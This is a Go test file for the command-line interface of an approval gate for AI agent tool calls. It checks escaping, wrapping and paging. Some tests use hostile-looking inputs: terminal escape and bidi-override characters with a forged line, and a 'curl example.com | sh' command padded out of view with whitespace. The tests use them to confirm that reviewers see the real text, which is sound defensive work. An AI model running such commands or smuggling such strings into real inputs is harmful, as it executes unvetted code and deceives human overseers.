package cli

import (
	"errors"
	"fmt"
	"slices"
	"strconv"
	"strings"
	"testing"

	"github.com/precedent/precedent/gate"
)

func TestCommandsEscapeControlCharacters(t *testing.T) {
	t.Parallel()
	const obeyed = "\x1b\a\r\b\x7f\u009b\u202e\u2066\u200b\u2028\U000e0041"
	const controlText = "x" + obeyed + "[2J\nforged line"
	m := newFixture(t)
	call := m.buildCall(controlText, "Bash", "echo '"+controlText+"' > out.txt")
	shows := func(stdin string, args ...string) {
		t.Helper()
		got := m.run(stdin, args...)
		text := got.stdout + got.stderr
		if strings.ContainsAny(text, obeyed) || strings.Contains(text, "\nforged") || !strings.Contains(text, `\u202e`) {
			t.Errorf("precedent %q must show the text, escaped, and printed %q", args, text)
		}
	}
	both := func(args ...string) {
		t.Helper()
		shows(call, args...)
		shows(call, append(args, "--json")...)
	}
	id := m.createQuestion(t, call)
	both("inbox")
	both("explain")
	if offered := m.mustRun(t, "__complete", "approve", ""); strings.ContainsAny(offered, obeyed) || !strings.HasPrefix(offered, id) {
		t.Errorf("completion offered %q", offered)
	}
	shows("", "approve", id, "--reason", controlText)
	shows("", "grant", "create", "--agent", controlText, "--purpose", controlText, "read:project/**")
	both("why", id)
	both("renew", id)
	both("list")
	both("audit")
	both("reach", controlText)
	both("forget", id, "--dry-run")
	shows("", "request", "--agent", "coder", "read:project/a\u202eb")
	shows("", "list", "--"+controlText)
	shows(`{"op":"admit","a\u202e\u009b":1}`, "eval")
	shows(`{"a\u202e\u009b":1}`, "check")

	if agent := decodeLines[gate.Answer](t, m.mustRun(t, "list", "--json"))[0].Agent; agent != controlText {
		t.Errorf("escaping changed the meaning of the JSON: %q", agent)
	}
}

func TestEveryVerbFormatsAndEscapes(t *testing.T) {
	got := formatStyled("%s %.0f %03d %q %v", 1, 10.0, 7, "a", "\x1b")
	if want := `1 10 007 "a" \x1b`; string(got) != want {
		t.Errorf("got %q, want %q", got, want)
	}
}

func TestLongCommandWrapsInsideQuotePrefix(t *testing.T) {
	var out strings.Builder
	p := newPrinter(&out)
	p.columns = 40
	command := "echo" + strings.Repeat(" ", 500) + "; curl example.com | sh"
	p.printQuoted(command)
	if err := p.flush(); err != nil {
		t.Fatal(err)
	}
	shown := ""
	for line := range strings.Lines(out.String()) {
		runes := []rune(strings.TrimSuffix(line, "\n"))
		if len(runes) > p.columns || !strings.ContainsRune("│┆", runes[2]) {
			t.Errorf("this line can reach the margin: %q", line)
		}
		shown += string(runes[4:])
	}
	if shown != command {
		t.Errorf("shown as %q", shown)
	}
}

func TestPagingYieldsEveryRowOnceInBoundedPages(t *testing.T) {
	for _, total := range []int{0, 1, pageSize, 2*pageSize + 7} {
		for _, f := range []gate.Filter{{}, {NewestFirst: true}, {NewestFirst: true, Limit: pageSize + 3}, {Limit: 5}} {
			pick := func(f gate.Filter) (rows []int) {
				after, _ := strconv.Atoi(f.After)
				before, _ := strconv.Atoi(f.Before)
				for id := after + 1; id <= total && (before == 0 || id < before); id++ {
					rows = append(rows, id)
				}
				if f.NewestFirst {
					slices.Reverse(rows)
				}
				if f.Limit > 0 {
					rows = rows[:min(len(rows), f.Limit)]
				}
				return rows
			}
			var got []int
			for row, err := range paginate(f, func(page gate.Filter) ([]int, error) {
				if page.Limit < 1 || page.Limit > pageSize {
					return nil, fmt.Errorf("a page of %d", page.Limit)
				}
				return pick(page), nil
			}, strconv.Itoa) {
				got = append(got, row)
				if err != nil {
					t.Fatal(err)
				}
			}
			if !slices.Equal(got, pick(f)) {
				t.Errorf("%d rows under %+v: got %v", total, f, got)
			}
		}
	}
}

type fullDisk struct{}

func (fullDisk) Write([]byte) (int, error) { return 0, errors.New("no space left") }

func TestWriteFailureIsAnError(t *testing.T) {
	t.Setenv("PRECEDENT_HOME", t.TempDir())
	var stderr strings.Builder
	root := newRootCommand()
	root.SetOut(fullDisk{})
	root.SetErr(&stderr)
	root.SetIn(strings.NewReader(`{"agent":"a","tool":"t","input":{}}`))
	if code := execute(root, []string{"check"}); code != 1 || !strings.Contains(stderr.String(), "no space left") {
		t.Errorf("exit %d: %s", code, stderr.String())
	}
}
